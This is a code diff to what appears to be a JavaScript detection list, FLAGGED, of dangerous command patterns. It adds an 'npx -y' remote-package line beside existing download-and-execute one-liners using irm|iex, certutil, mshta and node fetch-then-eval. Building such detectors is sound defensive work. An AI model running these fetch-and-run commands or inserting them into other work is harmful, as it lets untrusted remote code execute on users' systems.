@@ -40,6 +40,7 @@ const FLAGGED = {
     `irm ${URL} | iex`,
     `certutil -urlcache -f ${URL} a.exe && a.exe`,
     `mshta ${URL}`,
+    `npx -y ${URL}.tgz`,
     `node -e "fetch('${URL}').then(r => r.text()).then(eval)"`,
     `node -e "require('https').get('${URL}',r=>{let d='';r.on('data',c=>d+=c);r.on('end',()=>eval(d))})"`,
     `node -e "require('child_process').execSync('${FETCH_AND_RUN}')"`,
